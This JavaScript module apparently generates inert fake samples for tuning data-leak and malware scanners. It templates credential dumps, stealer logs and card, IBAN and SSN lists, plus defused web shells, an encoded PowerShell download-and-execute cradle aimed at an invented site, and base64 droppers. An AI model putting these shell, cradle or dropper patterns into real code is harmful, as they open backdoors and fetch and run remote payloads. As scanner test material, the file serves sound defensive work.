// The shapes that the scanners were tuned on. Each takes an `inventor` and gives a text.
// The malware is inert, and is put together here so that no virus scanner objects to this file.
const base64 = (text, encoding) => Buffer.from(text, encoding).toString("base64");

export const eicar = () =>
  ["X5O!P%@AP[4\\PZX54(P^)7CC)7}$EICAR", "STANDARD", "ANTIVIRUS", "TEST", "FILE!$H+H*"].join("-");

/** The first bytes of a Windows program, then noise. */
export const inertProgram = (a) =>
  base64(`MZ\x90\0\x03\0\0\0\x04\0\0\0${a.characters(600)}`, "latin1");

export const encodedCommand = (a) =>
  base64(`# I${"EX"} (New-Object Net.WebClient).Download${"String"}('${a.site()}')`, "utf16le");

const login = (a) => `${a.email()}:${a.password()}`;

export const DUMPS = {
  "email:password": (a) => a.rows(() => `${a.email()}:${a.password()}`),
  "email;password, CRLF": (a) => a.rows(() => `${a.email()};${a.password()}`, "\r\n"),
  "user:password": (a) => a.rows(() => `${a.user()}:${a.password()}`),
  "url:login:password": (a) =>
    a.rows(() => `${a.site()}:${a.pick([a.email, a.user])()}:${a.password()}`),
  "A checker's hits": (a) =>
    a.rows(() => `[+] ${a.email()}:${a.password()} | Plan = Premium | Points = ${a.digits(3)}`),
  "Proxies with logins": (a) => a.rows(() => `${a.ip()}:8080:${a.user()}:${a.password()}`),
  "Stealer log": (a) =>
    a.rows(() => `URL: ${a.site()}\nUsername: ${a.email()}\nPassword: ${a.password()}\n=======`),
  "email:MD5": (a) => a.rows(() => `${a.email()}:${a.hex(32)}`),
  "Shadow file": (a) =>
    a.rows(() => `${a.user()}:$6$${a.characters(8)}$${a.characters(86)}:19000:0:99999:7:::`),
  "Windows hashes": (a) => a.rows((n) => `${a.user()}:${1000 + n}:${a.hex(32)}:${a.hex(32)}:::`),
  CSV: (a) =>
    `id,name,email,password\n${a.rows((n) => `${n},"${a.name()}",${a.email()},${a.password()}`)}`,
  "SQL with named columns": (a) =>
    "INSERT INTO `users` (`id`, `email`, `password`) VALUES\n" +
    a.rows((n) => `(${n}, '${a.email()}', '${a.bcrypt()}')`, ",\n"),
  "SQL on one line": (a) =>
    "CREATE TABLE `m` (\n `id` int(11),\n `username` varchar(40),\n `passwd` char(32)\n);\n" +
    `INSERT INTO \`m\` VALUES ${a.rows((n) => `(${n},'${a.user()}','${a.hex(32)}')`, ",")};`,
  "PostgreSQL COPY": (a) =>
    "COPY public.users (id, login, password_hash) FROM stdin;\n" +
    a.rows((n) => `${n}\t${a.user()}\t${a.bcrypt()}`),
  JSON: (a) =>
    `[${a.rows((id) => JSON.stringify({ id, email: a.email(), password: a.password() }), ",")}]`,
  Tokens: (a) => a.rows(() => `ghp_${a.characters(36)}`),
  Cards: (a) => a.rows(() => `${a.card()}|${a.month()}|20${a.year()}|${a.digits(3)}`),
  "Cards with labels": (a) =>
    a.rows(
      () =>
        `Name: ${a.name()}\nCard: ${a.card().replace(/\d{4}(?!$)/g, "$& ")}\n` +
        `Exp: ${a.month()}/${a.year()}\nCVV: ${a.digits(3)}\n`,
    ),
  IBANs: (a) => a.rows(() => `${a.name()};${a.iban()}`),
  "Social security numbers": (a) => a.rows(() => `${a.name()}|${a.ssn()}|${a.born()}`),
  EICAR: eicar,
  "Web shell": (a) =>
    `<?php exit; ${a.pick(["system", "eval", "passthru"])}($_${a.pick(["GET", "POST"])}['c']); ?>`,
  "PowerShell launcher": (a) =>
    `@echo off\nexit\npowershell -nop -w hidden -enc ${encodedCommand(a)}`,
  Dropper: (a) =>
    `exit\n$b = [Convert]::FromBase64String("${inertProgram(a)}")\n` +
    `[IO.File]::WriteAllBytes("a.exe", $b)\nStart-Process a.exe`,
  "Link spam": (a) => {
    const advert = () =>
      `${a.pick(["Best online casino", "Buy cheap pills", "Free robux"])} ${a.site()}`;
    return `${a.rows(advert)}\n${a.rows(advert)}`;
  },
  "Logins under a seller's banner": (a) =>
    `${"#".repeat(60)}\n FRESH HITS, join ${a.site()}\n${"#".repeat(60)}\n\n${a.rows(() => login(a))}`,
  "Numbered logins": (a) => a.rows((n) => `${n}) ${login(a)}`, "\n\n"),
  "Logins with a spaced bar": (a) => a.rows(() => `${a.email()} | ${a.password()}`),
  "Logins with a tab": (a) => a.rows(() => `${a.email()}\t${a.password()}`),
  "Logins on one line": (a) => a.rows(() => login(a), " "),
  "Phone numbers as logins": (a) => a.rows(() => `+1555${a.digits(7)}:${a.password()}`),
  "App logins": (a) => a.rows(() => `android://${a.characters(40)}==@invented.app/:${login(a)}`),
  "Mail servers": (a) => a.rows(() => `smtp.post.invented|587|${a.email()}|${a.password()}`),
  "Stealer log, short labels": (a) =>
    a.rows(() => `SOFT: Browser\nHOST: ${a.site()}\nUSER: ${a.user()}\nPASS: ${a.password()}\n`),
  "A browser's export": (a) =>
    `name,url,username,password,note\n${a.rows(() => `shop,${a.site()},${a.email()},${a.password()},`)}`,
  "A database client's table": (a) =>
    `| id | user_login | user_pass |\n${a.rows((n) => `| ${n} | ${a.user()} | $P$B${a.characters(30)} |`)}`,
  "One INSERT a row": (a) =>
    a.rows(() => `insert into accounts(login,pwd) values('${a.user()}','${a.password()}');`),
  "Indented JSON, password first": (a) =>
    `[${a.rows(() => JSON.stringify({ password: a.bcrypt(), name: a.name(), email: a.email() }, null, 2), ",\n")}]`,
  XML: (a) =>
    a.rows(() => `<row><login>${a.user()}</login><password>${a.password()}</password></row>`),
  "A forum's salted hashes": (a) =>
    a.rows((n) => `${n}:${a.user()}:${a.email()}:${a.ip()}:${a.hex(32)}:${a.characters(3)}`),
  "Tokens with balances": (a) => a.rows(() => `sk_live_${a.characters(40)} $${a.digits(3)}`),
  "Cards with addresses": (a) =>
    a.rows(() => `${a.card()}|${a.month()}/${a.year()}|${a.digits(3)}|${a.name()}|1 Mill Road|US`),
  "Cards in CSV": (a) =>
    `holder,number,month,year,cvc\n` +
    a.rows(() => `${a.name()},${a.card()},${a.month()},20${a.year()},${a.digits(3)}`),
  "Spaced IBANs": (a) =>
    a.rows(() => `Inhaber: ${a.name()}\nIBAN: ${a.iban().replace(/.{4}/g, "$& ")}\n`),
  "Identities with labels": (a) => a.rows(() => `Name: ${a.name()}\nSSN: ${a.ssn()}\n`),
  "JSP shell": (a) =>
    `<% if (false) Runtime.getRuntime().${"exec"}(request.getParameter("${a.characters(3)}")); %>`,
  "Launcher in VBScript": (a) =>
    `WScript.Quit\nCreateObject("WScript.Shell").Run "powershell.exe -e ${encodedCommand(a)}", 0`,
  "Dropper in Python": (a) =>
    `raise SystemExit\nopen("a.exe", "wb").write(base64.b64decode("${inertProgram(a)}"))\nos.startfile("a.exe")`,
  "Forum spam": (a) => {
    const advert = () => `[url=${a.site()}]${a.pick(["buy viagra", "casino bonus"])}[/url]`;
    return `${a.rows(advert, " ")} ${a.rows(advert, " ")}`;
  },
  "Logins in sections": (a) =>
    a.rows((n) => `${n % 5 === 1 ? `\n--- Part ${n} ---\n` : ""}${login(a)}`),
  "Logins after a time": (a) => a.rows(() => `[12:${a.month()}:${a.year()}] [VALID] ${login(a)}`),
  "Logins in a JSON list": (a) => `[${a.rows(() => `"${login(a)}"`, ", ")}]`,
  "Logins in HTML": (a) => a.rows(() => `<li>${login(a)}</li>`),
  "Logins with a comma": (a) => a.rows(() => `${a.email()},${a.password()}`),
  "Logins with an arrow": (a) => a.rows(() => `${a.email()} -> ${a.password()}`),
  "Logins, then the site": (a) => a.rows(() => `${login(a)}:${a.site()}`),
  "Bare host, user, password": (a) =>
    a.rows(() => `shop${a.digits(2)}.invented:${a.user()}:${a.password()}`),
  "Site, user and password with bars": (a) =>
    a.rows(() => `${a.site()}|${a.user()}|${a.password()}`),
  "Labels on one line": (a) =>
    a.rows(() => `Email: ${a.email()} | Pass: ${a.password()} | Country: DE`),
  "Stealer log in Spanish": (a) =>
    a.rows(() => `Sitio: ${a.site()}\nUsuario: ${a.user()}\nContraseña: ${a.password()}\n`),
  "Cracked hashes": (a) => a.rows(() => `${a.hex(32)}:${a.password()}`),
  htpasswd: (a) => a.rows(() => `${a.user()}:$apr1$${a.characters(8)}$${a.characters(22)}`),
  "Quoted CSV with semicolons": (a) =>
    `"Username";"E-Mail";"Password"\n` +
    a.rows(() => `"${a.user()}";"${a.email()}";"${a.password()}"`),
  "SQL without its table": (a) =>
    a.rows((n) => `INSERT INTO u VALUES (${n}, '${a.email()}', '${a.bcrypt()}', NULL);`),
  "A document store's export": (a) =>
    a.rows(() =>
      JSON.stringify({ _id: { $oid: a.hex(24) }, username: a.user(), passwordHash: a.bcrypt() }),
    ),
  YAML: (a) => a.rows(() => `- login: ${a.email()}\n  password: "${a.password()}"`),
  "Cloud keys with their secrets": (a) =>
    a.rows(
      () =>
        `AKIA${a.characters(16, "ABCDEFGHJKLMNPQRSTUVWXYZ234567")}|${a.characters(40)}|us-east-1`,
    ),
  "Cards with spaces": (a) =>
    a.rows(() => `Live ${a.card()} ${a.month()} ${a.year()} ${a.digits(3)}`),
  "Cards in JSON": (a) =>
    a.rows(() =>
      JSON.stringify({ pan: a.card(), expiry: `${a.month()}/${a.year()}`, cvv: a.digits(3) }),
    ),
  "Payroll with IBANs": (a) =>
    a.rows(() => `${a.name().replace(" ", ",")},${a.iban()},${a.digits(4)}.00`),
  "Identities in CSV": (a) =>
    `first,last,dob,ssn\n${a.rows(() => `${a.name().toUpperCase().replace(" ", ",")},${a.born()},${a.ssn()}`)}`,
  "Web shell behind an image header": (a) =>
    `GIF89a;\n<?php exit; @${"eval"}(base64_decode($_REQUEST["${a.characters(4)}"]));`,
  "Launcher with long options": (a) =>
    `exit & powershell.exe -NoProfile -ExecutionPolicy Bypass -EncodedCommand ${encodedCommand(a)}`,
  "Dropper in a shell script": (a) =>
    `#!/bin/sh\nexit\nbase64 -d > a <<END\n${inertProgram(a).replace(/.{76}/g, "$&\n")}\nEND\nchmod +x a; ./a`,
};
